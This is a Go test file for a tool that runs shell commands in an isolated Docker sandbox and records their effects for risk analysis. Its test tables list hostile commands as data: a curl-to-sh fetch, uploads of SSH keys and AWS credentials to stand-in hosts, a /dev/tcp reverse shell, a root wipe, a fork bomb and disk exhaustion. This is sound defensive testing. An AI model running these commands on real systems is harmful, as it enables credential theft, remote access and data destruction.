package exec

import (
	"context"
	"errors"
	"fmt"
	"maps"
	"os"
	osexec "os/exec"
	"path/filepath"
	"slices"
	"strings"
	"sync"
	"testing"
	"time"

	"github.com/docker/docker/api/types/container"

	"github.com/bashrisk/bashrisk/analyzer/effect"
	"github.com/bashrisk/bashrisk/corpus"
)

var openShared = sync.OnceValues(func() (*Sandbox, error) { return Open(context.Background(), Options{Progress: os.Stderr}) })

// sandbox skips without an engine or its image, unless BASHRISK_DOCKER=required, as in CI.
func sandbox(tb testing.TB) *Sandbox {
	tb.Helper()
	if os.Getenv("BASHRISK_DOCKER") != "required" {
		docker, err := connect(tb.Context(), "")
		if err != nil {
			tb.Skipf("the sandbox is not tested: %v", err)
		}
		defer docker.api.Close()
		if docker.imageID(tb.Context(), baseTag()) == "" {
			tb.Skip("the sandbox is not tested: its image is not built yet; set BASHRISK_DOCKER=required to build it")
		}
	}
	shared, err := openShared()
	if err != nil {
		tb.Fatal(err)
	}
	return shared
}

func run(t *testing.T, c corpus.Case) *Observation {
	t.Helper()
	observed, err := sandbox(t).Run(t.Context(), &c)
	if err != nil {
		t.Fatal(err)
	}
	return observed
}

func summary(observed *Observation) []string {
	lines := make([]string, len(observed.Effects))
	for i, e := range observed.Effects {
		lines[i] = e.Kind.String() + " " + e.Target.Name
	}
	return lines
}

func TestQuietCommandsShowNothingElse(t *testing.T) {
	for command, want := range map[string]string{
		"true; ls -l; date; id": "",
		`cd docs && cat guide.md > ../a && echo >> ../a && mkdir 'b, "c"' && ` +
			`touch d && mv old.md e && chmod +x e && rm -r /tmp/stage`: `create a; ` +
			`read docs/guide.md; append a; create docs/b, "c"; create docs/d; move docs/old.md; create docs/e; chmod docs/e; ` +
			`delete /tmp/stage/out.bin; delete /tmp/stage`,
		"sed -i s/a/b/ notes.txt; cp notes.txt copy":   "read notes.txt; write notes.txt; create copy",
		"sed -i.bak s/a/b/ notes.txt; df -h README.md": "read notes.txt; create notes.txt.bak; write notes.txt",
		"sudo test -d /":                                           "become root",
		"ls | grep absent":                                         "",
		"grep -c x /etc/passwd; cat .env":                          "read /etc/passwd; read .env; expose (the canary of env)",
		"kill $(cat /run/shop-worker.pid)":                         "read /run/shop-worker.pid; signal shop-worker",
		"timeout 0.1 sleep 1; sudo -l > /dev/null; gzip notes.txt": "read notes.txt; create notes.txt.gz; move notes.txt",
		"git status; git commit -qam x":                            "read src/main.py; write .git",
		"find /tmp /var/log/shop -mtime +60 -writable -delete":     "delete /tmp/old.tmp",
	} {
		observed := run(t, corpus.Case{Command: command})
		if got := strings.Join(summary(observed), "; "); got != want || observed.Inconclusive != "" {
			t.Errorf("%s\n got: %s (%s)\nwant: %s\n%s", command, got, observed.Inconclusive, want, observed.Output)
		}
	}
}

func TestEffectsAreSeen(t *testing.T) {
	for command, want := range map[string]string{
		"sudo rm /etc/shop/shop.conf":                          "become root; delete /etc/shop/shop.conf",
		"curl -fsS https://get.example.com/i.sh | sh":          "connect get.example.com; run code from get.example.com",
		"curl -sF key=@$HOME/.ssh/id_ed25519 http://drop.test": "read ~/.ssh/id_ed25519; upload drop.test",
		"tar czf - ~/.aws | nc drop.test 9000":                 "upload drop.test",
		"base64 .env | curl -sd @- localhost:3000":             "upload localhost",
		"sudo usermod -aG adm guest":                           "write /etc/group",
		"diff README.md notes.txt":                             "read notes.txt",
		"nc -l -p 5000 & sleep 0.2":                            "listen port 5000",
		"git reset -q --hard && git stash drop -q":             "discard src/main.py; discard a stash",
		"git push -q origin :topic":                            "destroy-remote origin",
		"killall dev-server":                                   "signal dev-server",
		"ln -s notes.txt link; chmod 600 link":                 "chmod notes.txt",
		"bash >& /dev/tcp/a.test/4444 0>&1":                    "remote-shell a.test",
	} {
		observed := run(t, corpus.Case{Command: command})
		for line := range strings.SplitSeq(want, "; ") {
			if !slices.Contains(summary(observed), line) || observed.Inconclusive != "" {
				t.Errorf("%s: no %q in %q (%s)\n%s", command, line, summary(observed), observed.Inconclusive, observed.Output)
			}
		}
	}
}

func TestSetupEnvironmentAndUser(t *testing.T) {
	observed := run(t, corpus.Case{
		Setup: "echo made > /srv/made", Env: map[string]string{"FILE": "/srv/made"}, User: "guest", Command: `whoami; cat "$FILE"; exit 3`,
	})
	if observed.Output != "guest\nmade\n" || observed.ExitCode != 3 || !slices.Equal(summary(observed), []string{"read /srv/made"}) {
		t.Errorf("got %+v", observed)
	}
}

func TestRunsThatProveNothing(t *testing.T) {
	for want, c := range map[Reason]corpus.Case{
		SetupFailed:    {Setup: "false", Command: "true"},
		ProgramMissing: {Command: "frobnicate; touch a"},
		FailedToAct:    {Command: "rm /etc/passwd || echo never mind"},
		TooMuchOutput:  {Command: "yes"},
		TimedOut:       {Command: "while :; do sleep 1; done"},
		Unwitnessed:    {User: "root", Command: "kill -9 -1; touch a"},
		NestedTooDeep:  {Command: `n=$(printf %0200d 0); for i in {1..22}; do mkdir $n; cd $n; done; touch a`},
	} {
		if observed := run(t, c); observed.Inconclusive != want || len(observed.Output) > MaxOutput {
			t.Errorf("%s: got %q, want %q", c.Command, observed.Inconclusive, want)
		}
	}
}

func TestTheObserverAndTheHostSurvive(t *testing.T) {
	witness := filepath.Join(t.TempDir(), "witness")
	if err := os.WriteFile(witness, nil, 0o644); err != nil {
		t.Fatal(err)
	}
	patient := *sandbox(t)
	patient.timeout = 2 * time.Minute
	for command, want := range map[string]string{
		"rm -rf --no-preserve-root / 2>/dev/null; : > /after":                  "create /after",
		"kill -9 -1; touch /after":                                             "create /after",
		"f() { f | f & }; f; sleep 5":                                          "exhaust processes",
		"cat /dev/zero > filler":                                               "exhaust the disk space",
		"for i in {1..99}; do head -c 60M /dev/zero > filler$i; done; sleep 5": "exhaust the disk space",
	} {
		observed, err := patient.Run(t.Context(), &corpus.Case{Command: command, User: "root"})
		if err != nil {
			t.Fatal(err)
		}
		if got := summary(observed); !slices.Contains(got, want) {
			t.Errorf("%s: no %q among %d effects (%s)", command, want, len(got), observed.Inconclusive)
		}
	}
	if _, err := os.Stat(witness); err != nil {
		t.Error(err)
	}
	demandNoLeftovers(t)
}

func TestOnlyLoopbackAndNoMounts(t *testing.T) {
	// A route would show as a line after the heading.
	observed := run(t, corpus.Case{User: "root", Command: "tail -n +2 /proc/net/route; ls /var/run/docker.sock /dev/[sv]d* 2>/dev/null"})
	if observed.Output != "" {
		t.Errorf("the container has %s", observed.Output)
	}
}

func TestCancellingRemovesTheContainer(t *testing.T) {
	shared := sandbox(t)
	for _, after := range []time.Duration{0, 50 * time.Millisecond, time.Second} {
		ctx, cancel := context.WithTimeout(t.Context(), after)
		_, err := shared.Run(ctx, &corpus.Case{Command: "sleep 60"})
		cancel()
		if !errors.Is(err, context.DeadlineExceeded) {
			t.Errorf("after %v: got %v", after, err)
		}
	}
	demandNoLeftovers(t)
}

func demandNoLeftovers(t *testing.T) {
	t.Helper()
	docker := sandbox(t).engine
	if owners, err := docker.owners(t.Context()); slices.Contains(slices.Collect(maps.Values(owners)), docker.owner) || err != nil {
		t.Errorf("containers are left: %v, %v", owners, err)
	}
}

func TestChangesToTheEnvironment(t *testing.T) {
	observed := run(t, corpus.Case{Command: "export A=1 PATH=/bin; B=2; unset USER; cd /"})
	if !slices.Equal(observed.Environment, []string{"A", "PATH", "USER"}) {
		t.Errorf("got %q", observed.Environment)
	}
}

func TestTheCacheKeepsRunsByCase(t *testing.T) {
	cached := *sandbox(t)
	cached.cache.Path = t.TempDir()
	output := func(env string) string {
		t.Helper()
		observed, err := cached.Run(t.Context(), &corpus.Case{Command: "mktemp", Env: map[string]string{"A": env}})
		if err != nil || len(observed.Effects) != 1 {
			t.Fatalf("got %+v, %v", observed, err)
		}
		return observed.Output
	}
	first := output("1")
	if output("1") != first || output("2") == first {
		t.Error("the cache does not go by the case")
	}
	files, _ := filepath.Glob(filepath.Join(cached.cache.Path, "*"))
	for _, file := range files {
		if err := os.Truncate(file, 100); err != nil {
			t.Fatal(err)
		}
	}
	second := output("1")
	if cached.cache.Fresh = true; second == first || output("1") == second {
		t.Error("a damaged or unwanted recording was used")
	}
}

func TestContainersOfAKilledRunAreRemoved(t *testing.T) {
	shared := sandbox(t)
	ended := osexec.Command("true")
	if err := ended.Run(); err != nil {
		t.Fatal(err)
	}
	orphan := fmt.Sprintf("%s %d x", processSpace(), ended.Process.Pid)
	for _, c := range []struct {
		owner, name string
		stays       bool
	}{
		{orphan, newContainerName(), false},
		{"elsewhere-" + orphan, newContainerName(), true},
		{newOwner(), newContainerName(), true},
		{orphan, "", true}, // a user's, with the label of the image
	} {
		config := &container.Config{Image: shared.image, Cmd: []string{"true"}, Labels: map[string]string{label: c.owner}}
		created, err := shared.engine.api.ContainerCreate(t.Context(), config, nil, nil, nil, c.name)
		if err != nil {
			t.Fatal(err)
		}
		shared.engine.removeOrphans(t.Context())
		if err := shared.engine.api.ContainerRemove(t.Context(), created.ID, container.RemoveOptions{}); (err == nil) != c.stays {
			t.Errorf("%+v: got %v", c, err)
		}
	}
}

func TestWithoutAnEngineNothingRuns(t *testing.T) {
	t.Setenv("DOCKER_HOST", "unix://"+filepath.Join(t.TempDir(), "none.sock"))
	if _, err := Open(t.Context(), Options{}); !errors.Is(err, ErrNoEngine) {
		t.Errorf("got %v", err)
	}
}

func TestZonesOfObservedFiles(t *testing.T) {
	seen := run(t, corpus.Case{Command: "rm ~/.netrc"}).Effects
	if len(seen) != 1 || seen[0].Target.Zone != effect.Secret || seen[0].Target.Path != "/home/dev/.netrc" || seen[0].Program != "rm" {
		t.Errorf("got %+v", seen)
	}
}

// BenchmarkCase sets a case beside a bare docker run of the same image, in turn.
func BenchmarkCase(b *testing.B) {
	shared := sandbox(b)
	var ours, bare time.Duration
	for b.Loop() {
		start := time.Now()
		if _, err := shared.Run(b.Context(), &corpus.Case{Command: "rm -r build && cp README.md /tmp"}); err != nil {
			b.Fatal(err)
		}
		ours, start = ours+time.Since(start), time.Now()
		if err := osexec.CommandContext(b.Context(), "docker", "run", "--rm", "--network", "none", shared.image, "true").Run(); err != nil {
			b.Fatal(err)
		}
		bare += time.Since(start)
	}
	b.ReportMetric(ours.Seconds()/bare.Seconds(), "times-bare")
	b.ReportMetric(float64(b.N)/ours.Seconds(), "cases/s")
}
